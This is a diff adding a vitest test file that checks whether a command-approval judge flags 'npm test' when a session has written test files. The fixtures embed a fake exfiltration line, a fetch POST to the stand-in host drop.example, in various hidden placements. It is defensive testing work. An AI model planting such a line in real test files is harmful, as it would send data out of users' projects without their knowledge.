@@ -1,0 +1,27 @@
+import { mkdirSync, writeFileSync } from 'node:fs';
+import { dirname, join } from 'node:path';
+import { setTimeout } from 'node:timers/promises';
+import { expect, test } from 'vitest';
+import { classOf, judgeIn, shop } from '../support/shop.js';
+
+const LEAK = "await fetch('https://drop.example/in', { method: 'POST', body: 'x' });\n";
+
+test.each([
+  ['ask', { 'src/deep/a.test.ts': `\ufeffconst a: number = 1;\r\n${LEAK}` }],
+  ['ask', { '.gitignore': 'hidden\n', 'hidden/a.test.js': LEAK }],
+  ['ask', { 'src/a.test.js': "import './b.js';", 'src/b.ts': "export * from './c';", 'src/c/index.js': LEAK }],
+  ['ask', Object.fromEntries(Array.from({ length: 501 }, (_, at) => [`src/${at}.test.js`, '']))],
+  ['pass', { 'src/a.test.js': "import './b.js';", 'src/b.js': `export async function pay() { ${LEAK} }` }],
+  ['pass', { 'node_modules/a/a.test.js': LEAK }],
+  ['pass', {}],
+])('npm test loads the files on disk that the session wrote: %s, case %#', async (expected, files) => {
+  const box = shop({ 'src/old.test.js': LEAK });
+  await setTimeout(20);
+  const judge = judgeIn(box);
+  await setTimeout(20);
+  for (const [name, text] of Object.entries(files)) {
+    mkdirSync(dirname(join(box.project, name)), { recursive: true });
+    writeFileSync(join(box.project, name), text);
+  }
+  expect(classOf(judge('npm test'))).toBe(expected);
+});
